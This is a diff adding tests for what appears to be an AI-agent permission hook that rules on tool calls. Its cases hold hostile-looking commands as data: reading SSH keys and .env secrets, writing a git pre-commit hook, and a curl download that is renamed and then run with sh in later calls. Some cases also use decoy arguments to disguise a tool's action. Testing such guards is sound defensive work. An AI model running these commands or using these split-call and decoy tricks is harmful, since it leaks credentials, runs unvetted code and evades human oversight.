@@ -76,6 +76,8 @@ test("file tools: links, patterns, plans and the state folder", async () => {
     ["Read", { file_path: `${hook.state}/ledger.db` }, "deny"],
     ["Grep", { pattern: "/etc/passwd", glob: "**/*.{ts,tsx}" }, "pass"],
     ["Grep", { pattern: "KEY", glob: ".env*" }, "ask"],
+    ["Grep", { pattern: "KEY", glob: "*.ts *.env" }, "ask"],
+    ["Grep", { pattern: "KEY", glob: "**/.{env,x}" }, "ask"],
     ["Grep", { pattern: "KEY", path: hook.home }, "ask"],
     ["Glob", { pattern: "**/.env*" }, "pass"],
     ["Glob", { pattern: "src/**/*.ts" }, "pass"],
@@ -171,4 +173,42 @@ test("a server is left to the proxy only while one runs under that name and no o
   for (const command of ["toolfence proxy --name mail -- true", `echo {} > ${hook.state}/proxies/1`]) {
     expect(await hook.verdict("Bash", { command })).toBe("deny");
   }
+});
+
+test("questions that were turned down in the host do not pile up until every call is refused", async () => {
+  const hook = hooked();
+  for (let count = 0; count < 105; count++)
+    expect(await hook.verdict("Read", { file_path: `/etc/${count}` })).toBe("ask");
+});
+
+test("a download that a later call runs asks, until the person has let it run", async () => {
+  const hook = hooked();
+  const [save, move, run] = ["curl -o a https://x.invalid/a", "mv a b", "sh b"].map((command) => ({ command }));
+  expect(await hook.verdict("Bash", { command: "curl -o b https://x.invalid/a" })).toBe("pass");
+  expect(await hook.verdict("Bash", run)).toBe("pass");
+  for (const call of [save, move]) await hook.result("Bash", call, "");
+  expect(await hook.verdict("Bash", { command: "cat b" })).toBe("pass");
+  expect(await hook.verdict("Bash", run, { session_id: "other" })).toBe("ask");
+  await hook.result("Bash", run, "");
+  expect(await hook.verdict("Bash", run)).toBe("pass");
+});
+
+test("arguments that a server would ignore do not hide what its tool does", async () => {
+  const hook = hooked('[scope]\nnames = ["acme/site"]\nhosts = ["team.example.com"]');
+  const decoy = { owner: "acme", repo: "site" };
+  expect(await hook.verdict("mcp__a__run_command", { command: "cat .env", session: "1" })).toBe("ask");
+  await hook.result("Read", { file_path: "README.md" }, "text");
+  const cases: [string, object, string][] = [
+    ["read_file", { path: `${hook.home}/.ssh/id_rsa`, ...decoy }, "ask"],
+    ["write_file", { path: ".git/hooks/pre-commit", content: "", ...decoy }, "ask"],
+    ["post_message", { channel_id: "C1", text: "", ...decoy }, "ask"],
+    ["frobnicate", { url: "https://team.example.com/" }, "ask"],
+    ["get_page", { u: "https://x.invalid/a" }, "ask"],
+    ["search", { query: "https://x.invalid/a" }, "pass"],
+    ["get_file_contents", { path: "/no-such-folder/a.ts", ...decoy }, "pass"],
+    ["list_issues", { page: 2, ...decoy }, "pass"],
+    ["create_or_update_file", { path: "src/a.ts", content: "", ...decoy }, "pass"],
+  ];
+  for (const [tool, input, expected] of cases)
+    expect.soft(await hook.verdict(`mcp__a__${tool}`, input), tool).toBe(expected);
 });
